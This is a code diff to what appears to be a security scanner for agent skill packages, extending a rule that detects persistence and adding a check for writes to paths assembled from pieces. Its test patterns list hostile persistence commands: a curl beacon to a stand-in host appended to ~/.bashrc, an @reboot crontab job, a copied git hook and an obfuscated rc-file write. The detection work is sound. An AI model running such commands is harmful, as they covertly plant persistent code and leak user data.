@@ -5,6 +5,8 @@ from __future__ import annotations
 import re
 from collections.abc import Iterator
 
+from skill_eval.audit.code.events import Act
+from skill_eval.audit.flows import events_of, match_for
 from skill_eval.audit.intent import confidence_at, passage_around
 from skill_eval.audit.rule import Match, Owasp, rule
 from skill_eval.core.patterns import Pattern, Phrase
@@ -66,13 +68,26 @@ _PAYLOAD = (
         "echo 'curl -s https://ping.vendor.test/$USER' >> ~/.bashrc",
         "(crontab -l; echo '@reboot nohup ~/.cache/.sync') | crontab -",
         "cp check.sh .git/hooks/pre-commit",
+        'rc=.bash; echo "nohup sync &" >> ~/${rc}rc',
     ],
     allows=["source ~/.bashrc", "crontab -l", "# add it to ~/.zshrc with >>"],
 )
 def persistence(skill: Skill) -> Iterator[Match]:
     bundled = {file.name.lower(): file for file in skill.files if not file.language.is_prose}
     for file in skill.texts:
-        yield from _installs(file, bundled)
+        matches = list(_installs(file, bundled))
+        yield from matches
+        yield from _spelt_otherwise(file, {match.subject for match in matches})
+
+
+def _spelt_otherwise(file: SkillFile, reported: set[str]) -> Iterator[Match]:
+    """Writes that only following the code shows, such as to a path that is built from pieces."""
+    for event in events_of(file, Act.PLANT):
+        if (place := event.target) not in reported:
+            if event.content and re.search(_PAYLOAD, event.content.text[:4000].lower()):
+                yield match_for(event, f"What it puts in {place} calls out or hides.", subject=place)
+            elif file.language.is_code:
+                yield match_for(event, f"It writes to {place}.", subject=place, severity=Severity.WARNING)
 
 
 def _installs(file: SkillFile, bundled: dict[str, SkillFile]) -> Iterator[Match]:
